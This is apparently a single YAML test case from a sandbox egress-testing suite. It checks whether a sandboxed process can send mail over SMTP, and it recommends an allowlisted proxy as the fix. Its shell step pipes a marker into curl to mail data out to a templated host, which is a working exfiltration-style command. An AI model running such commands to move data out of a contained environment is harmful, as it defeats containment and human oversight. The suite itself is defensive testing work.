id: network/mail-curl
kind: hostile
purpose: Sends a mail with curl.
severity: high
references: [T1071.003]
needs: { programs: [curl] }
success: { arrived: mail }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
sh: |
  in_arena || exit
  attempt
  echo {{mark}} | curl -sS -m 1 --mail-from a@b.test --mail-rcpt c@d.test -T - smtp://{{mail.host}}:{{mail.port}}
